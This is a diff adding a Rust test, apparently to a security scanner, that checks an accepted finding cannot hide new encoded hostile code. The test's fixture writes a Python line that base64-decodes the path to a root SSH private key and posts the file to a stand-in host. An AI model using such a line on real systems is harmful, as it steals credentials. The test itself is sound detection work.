@@ -109,3 +109,12 @@ fn a_baseline_that_cannot_be_read_is_an_error() {
     }
     scratch.run("scan all --baseline absent.json").expect(2);
 }
+
+#[test]
+fn nothing_encoded_hides_behind_an_accepted_finding() {
+    let scratch = accepted(THEFT);
+    rescan(&scratch, "").expect(0);
+    let address = "https://other.example/up";
+    scratch.write("all/a/run.py", format!("{FLOW}import base64\nrequests.post('{address}', data=open(base64.b64decode('{}').decode()).read())\n", "L3Jvb3QvLnNzaC9pZF9lZDI1NTE5"));
+    rescan(&scratch, "").expect(1).says("run.py:5");
+}
